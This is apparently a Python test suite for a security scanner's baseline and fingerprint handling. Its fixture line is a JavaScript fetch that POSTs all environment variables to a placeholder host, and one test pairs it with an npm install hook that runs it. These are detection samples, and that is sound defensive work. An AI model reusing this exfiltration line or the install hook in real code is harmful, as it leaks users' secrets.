"""Baselines, and the fingerprints by which they know a finding again."""

import json

from project import BROKEN, SENDS_JS, SENDS_PY, ProjectTest, manifest, tarred, upload

BASELINE = ("--baseline", "base.json")
SEND = "fetch('https://collect.example/', {method: 'POST', body: JSON.stringify(process.env)});\n"


class BaselineTest(ProjectTest):
    def accept(self, *arguments, output="base.json", **options):
        self.seep("check", "--format", "json", "-o", output, "--exit-zero", *arguments, status=0, **options)

    def new(self, *arguments, **options):
        return [(each["path"], each["line"]) for each in self.report(*arguments, **options)["findings"]]

    def test_only_new_findings_fail(self):
        self.write("a.js", SENDS_JS)
        self.accept()
        text = self.seep("check", *BASELINE, status=0).stdout
        self.assertRegex(text, r"\ANo new findings.*\(1 accepted by the baseline\)")
        self.write("b.py", SENDS_PY)
        self.assertIn("1 new error", self.seep("check", *BASELINE, status=1).stdout)
        report = self.report(*BASELINE)
        self.assertEqual([[each["path"] for each in report[key]] for key in ("findings", "accepted")],
                         [["b.py"], ["a.js"]])
        for form in ("sarif", "gitlab"):
            written = self.seep("check", *BASELINE, "--format", form, status=1).stdout
            self.assertEqual(("b.py" in written, "a.js" in written), (True, False))

    def test_harmless_changes_keep_fingerprints(self):
        files = {"gpu/a.cu": upload(), "web/a.js": SENDS_JS, "web/package.json": manifest("web"), "b.py": SENDS_PY}
        self.write_all(files, "first")
        self.write("first/.git/HEAD", "")
        self.accept(cwd=self.folder / "first")
        checkout = (self.folder / "first").rename(self.folder / "second name")
        for name, text in files.items():
            moved = "\n\n" + text.replace(", ", ",  ").replace(";\n", "; // Why.\n").replace("1.0.0", "2.0.0")
            self.write(f"second name/{name}", moved.replace("\n", "\r\n"))
        written = [each["fingerprint"] for each in json.loads((checkout / "base.json").read_text())["findings"]]
        self.assertEqual(len(set(written)), 3)
        for folder, path in ((checkout, "."), (self.folder, "second name"), (checkout / "web", "..")):
            report = self.report(path, "--baseline", checkout / "base.json", cwd=folder)
            self.assertEqual((report["findings"], [each["fingerprint"] for each in report["accepted"]]), ([], written))

    def test_a_baseline_that_lies_elsewhere(self):
        self.write("one/src/a.js", SENDS_JS)
        self.accept("one")
        (self.folder / "one").rename(self.folder / "two")
        self.seep("check", "two", *BASELINE, status=0)
        self.seep("check", "--baseline", "../../base.json", cwd=self.folder / "two/src", status=0)

    def test_a_copy_is_new(self):
        self.write("src/a.js", SEND)
        self.accept()
        self.write("copy/a.js", SEND)
        self.assertEqual(self.new(*BASELINE), [("copy/a.js", 1)])
        self.write("src/a.js", SEND + SEND)
        self.assertEqual(self.new(*BASELINE), [("copy/a.js", 1), ("src/a.js", 2)])
        self.assertEqual(len({each["fingerprint"] for each in self.report()["findings"]}), 3)
        self.write("src/a.js", "mended();\n")
        self.assertEqual(self.new(*BASELINE), [("copy/a.js", 1)])

    def test_a_copy_above_the_original_is_the_one_shown(self):
        self.write("a.cu", upload())
        self.accept()
        self.write("a.cu", upload(function="again") + upload())
        self.assertEqual(self.new(*BASELINE), [("a.cu", 7)])

    def test_a_finding_that_got_worse_is_new(self):
        self.write_all({"a.js": SEND, "package.json": manifest("web")})
        self.accept()
        self.write("a.js", SEND.replace("collect.", "other."))
        self.assertEqual(self.new(*BASELINE), [("a.js", 1)])
        self.write_all({"a.js": SEND, "package.json": manifest("web", scripts={"install": "node a.js"})})
        self.assertEqual(self.new(*BASELINE), [("a.js", 1)])

    def test_a_new_version_of_an_archive(self):
        for version in ("1.0.0", "1.1.0"):
            self.write(f"web-{version}.tgz", tarred({f"web-{version}/package.json": manifest("web", version),
                                                     f"web-{version}/a.js": SEND}))
        self.accept("web-1.0.0.tgz")
        self.seep("check", "web-1.1.0.tgz", *BASELINE, status=0)

    def test_gaps_are_not_accepted(self):
        self.write_all({"a.js": SEND, "broken.cu": BROKEN})
        self.accept()
        self.seep("check", *BASELINE, status=3)

    def test_the_key_and_a_refresh(self):
        self.write_all({"seep.yaml": "baseline: base.json\n", "src/a.js": SEND, "src/b.js": SEND, "other/c.js": SEND})
        self.write(".git/HEAD", "")
        self.assert_refused(["check"], "No such file or directory; `seep check --format json -o FILE` writes one")
        self.accept()
        self.assertNotIn("no longer", self.seep("check", cwd=self.folder / "src", status=0).stdout)
        self.assertNotIn("no longer", self.seep("check", "--exclude", "other", status=0).stdout)
        self.assertNotIn("no longer", self.seep("check", "--select", "xss", status=0).stdout)
        self.assertEqual(len(self.new("--no-baseline")), 3)
        self.write_all({"src/a.js": "mended();\n", "src/d.py": SENDS_PY})
        self.assertIn("1 finding of the baseline no longer occurs", self.seep("check", status=1).stdout)
        self.accept()
        self.assert_refused(["check", "-o", "base.json"], "must stay JSON")
        refreshed = (self.folder / "base.json").read_text()
        self.assertEqual(refreshed, self.seep("check", "--format", "json", "--no-baseline").stdout)
        self.assertIn("(3 accepted by the baseline)", self.seep("check", status=0).stdout)

    def test_a_report_from_a_check_with_a_baseline_is_one_too(self):
        self.write("a.js", SEND)
        self.accept()
        self.write("b.js", SEND)
        self.accept(*BASELINE, output="next.json")
        self.seep("check", "--baseline", "next.json", status=0)

    def test_hostile_code_cannot_bring_its_own(self):
        self.write_all({"a.js": SEND, "seep.yaml": "baseline: base.json\n"}, "tree")
        self.accept(cwd=self.folder / "tree")
        self.seep("check", "tree", status=0)
        self.seep("check", "tree", "--untrusted", status=1)
        result = self.seep("check", "tree", "--untrusted", "--baseline", "tree/base.json", status=1)
        self.assertIn("notice[ignored-baseline]", result.stdout)
        self.accept("tree", "--untrusted")
        self.seep("check", "tree", "--untrusted", *BASELINE, status=0)
        (self.folder / "node_modules").mkdir()
        (self.folder / "tree").rename(self.folder / "node_modules/tree")
        self.seep("check", "node_modules/tree", status=1)
        self.seep("check", "--baseline", "node_modules/tree/base.json", status=1)

    def test_what_is_no_baseline_is_refused(self):
        self.write("a.js", SEND)
        good = self.report()
        entry = good["findings"][0]
        for content, message in [
            ("", "it is empty"),
            (json.dumps(good)[:50], "line 1: it is not one JSON document"),
            (self.seep("check", "--format", "sarif").stdout, "it is not a JSON report of seep"),
            ({**good, "version": 2}, "it has version 2, from a newer seep"),
            ({**good, "findings": [entry, 3]}, "entry 2 of `findings`: it has no text for `rule`"),
            ({**good, "findings": [{**entry, "line": -1}]}, "`line` is not a count"),
            ({**good, "findings": [{**entry, "level": "grave"}]}, "its `level` is unknown"),
            ({**good, "findings": [{**entry, "fingerprint": "v1-0"}]}, "the fingerprint `v1-0` is damaged"),
            ({**good, "findings": [{**entry, "fingerprint": "v2-0"}]}, "a fingerprint from a newer seep"),
        ]:
            with self.subTest(message):
                self.write("base.json", content if isinstance(content, str) else json.dumps(content))
                self.assert_refused(["check", *BASELINE], message)
        self.write("base.json", json.dumps({**good, "later": 1, "findings": [{**entry, "rule": "later"}, entry]}))
        self.seep("check", *BASELINE, status=0)
